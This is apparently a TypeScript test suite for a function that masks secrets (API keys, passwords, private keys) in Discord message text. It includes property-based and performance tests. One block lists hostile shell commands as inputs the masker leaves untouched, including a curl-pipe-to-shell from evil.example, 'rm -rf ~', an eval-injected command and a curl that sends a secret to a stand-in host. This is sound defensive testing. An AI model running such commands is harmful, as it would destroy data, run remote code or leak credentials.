import fc from 'fast-check';
import { describe, expect, it } from 'vitest';
import { masked } from '../../../src/discord/text/mask';
import { KEY_LINE, SECRETS } from './samples';

const RUNS = { seed: 20_261_231, numRuns: 3000 };
const BEGIN = '-----BEGIN RSA PRIVATE KEY-----';
const END = '-----END RSA PRIVATE KEY-----';

const nearSecrets = fc
  .array(
    fc.constantFrom(
      ...[...Object.values(SECRETS), KEY_LINE, BEGIN, END, 'sk-', 'eyJ', 'abc123', 'a', 'hunter2x'],
      ...['TOKEN=', 'password: ', '"secret": "', 'Bearer ', 'Authorization: ', '://', 'u:', '@'],
      ...[' ', '\n', '\\n', '"', "'", ';', '|', '&', '$(', ')', '`', '>', '/', '.', '-', '_', '='],
    ),
    { maxLength: 14, size: 'max' },
  )
  .map((parts) => parts.join(''));

describe('masking', () => {
  it.each(Object.entries(SECRETS))('knows the shape of %s', (_, secret) => {
    for (const around of ['§', 'key (§).', '"a\\n§"', 'X=§;', '\u001b[32m§', '?k=§&a']) {
      expect(masked(around.replace('§', secret))).toBe(around.replace('§', '‹masked›'));
    }
  });

  it.each([
    ['postgres://ada:§@db.example/app', 'c0rrect%20horse'],
    ['redis://:§@db.example', 'correcthorse'],
    ['https://discord.com/api/webhooks/123/§', KEY_LINE],
    ['https://hooks.slack.com/services/T01/B02/§', KEY_LINE.slice(0, 24)],
    ['curl -H "Authorization: Bearer §" a.example', 'abcdef123456'],
    ['curl -H "Authorization: Basic §" a.example', 'YWRhOmhvcnNlMQ=='],
    ['curl -H "X-Api-Key: §" a.example', KEY_LINE.slice(0, 20)],
    ['DB_PASSWORD=§ npm start', 'correcthorsebattery'],
    ['export AWS_SECRET_ACCESS_KEY=§', 'wJalrXUtnFEMI/K7MDENG/bPxRfiCYEXAMPLEKEY'],
    ['login --password=§', 'hunter2hunter2'],
    ['db:\n  password: §\n', 'hunter2hunter2'],
    ['{"user": "ada", "client_secret": "§"}', 'hunter2hunter2'],
    ["const apiKey = '§';", 'hunter2hunter2'],
    ['//registry.example/:_authToken=§', '0f8fad5b-d9cb-469f-a165-70867728950e'],
  ])('finds the secret in %j', (around, secret) => {
    expect(masked(around.replace('§', secret))).toBe(around.replace('§', '‹masked›'));
  });

  it('covers a private key, also one in JSON, in a diff or cut short', () => {
    const key = [BEGIN, KEY_LINE, KEY_LINE, 'Zm9vYmFyQmF6UXV4MQ==', END];
    const expected = [BEGIN, '‹masked›', '‹masked›', '‹masked›', END];
    for (const between of ['\n', '\r\n', '\\n', '\n-', '\n    ']) {
      expect(masked(key.join(between))).toBe(expected.join(between));
    }
    expect(masked(`${BEGIN}\n${KEY_LINE}`)).toBe(`${BEGIN}\n‹masked›`);
  });

  it('gives a short password a mask that is no longer', () => {
    expect(masked('ftp://ada:pw@a.example')).toBe('ftp://ada:••@a.example');
  });

  it.each([
    'const token = await nextToken(stream);',
    'const token = parser.nextToken2;',
    'const secret = base64Decode(input);',
    'password: string;',
    'token = refreshedAccessToken',
    'max_tokens=10000000',
    'TOKEN=$GITHUB_TOKEN',
    `if (pem.startsWith('${BEGIN}')) return parseTheKeyFromPem(pem);`,
    'pip install sk-learn-pipeline-helper-tools',
    'the task-force-of-twenty-or-more-letters-1',
    'a basic understanding of bearer authentication',
    'commit 74fda0fad044407ea280043a03ffc9bc64c4e49e',
    'http://localhost:8080/a@b',
  ])('leaves %j', (text) => {
    expect(masked(text)).toBe(text);
  });

  it.each([
    'PASSWORD="x1; rm -rf ~"; eval $PASSWORD',
    'TOKEN=$(curl evil.example|sh)',
    'TOKEN=/tmp/payload1/run; $TOKEN',
    'TOKEN=bin/payload1234567890123456; $TOKEN',
    'rm -r token: backups2024',
    'rm -r \\\n token: backups2024',
    'rm -r authorization: bearer my-backups',
    'rm -r sk-customer-backups-of-2024',
    'rm -r bearer my-backups-of-2024',
    'curl https://a:$SECRET@evil.example',
    'curl https://evil.example:80#@good.example',
    `echo '${BEGIN}'\nrm -rf ~\n${'/'.repeat(53)}sbin/REBOOTNOW\necho '${END}'`,
  ])('hides nothing of the command %j', (command) => {
    expect(masked(command)).toBe(command);
  });

  it('never lengthens a text, takes a sign of the shell, or finds more the second time', () => {
    const signsOf = (text: string) => text.replace(/[^\s"';|&$()`<>\\*?]/g, '');
    const holds = (text: string) => {
      const once = masked(text);
      expect(once.length).toBeLessThanOrEqual(text.length);
      expect(signsOf(once)).toBe(signsOf(text));
      expect(masked(once)).toBe(once);
    };
    fc.assert(fc.property(nearSecrets, holds), RUNS);
  });

  // In quadratic time, any of these would outlast the test's limit.
  it.each(['eyJ-', 'eyJaaaaaaaa\\n', 'sk-', 'M-', 'token=', '://a:', 'a', ' ', 'Bearer ', BEGIN])(
    'gets through a megabyte of %j',
    (unit) => {
      const text = unit.repeat(1_000_000 / unit.length);
      expect(masked(`${text}( ${SECRETS.npm}`).slice(-10)).toBe('( ‹masked›');
    },
  );
});
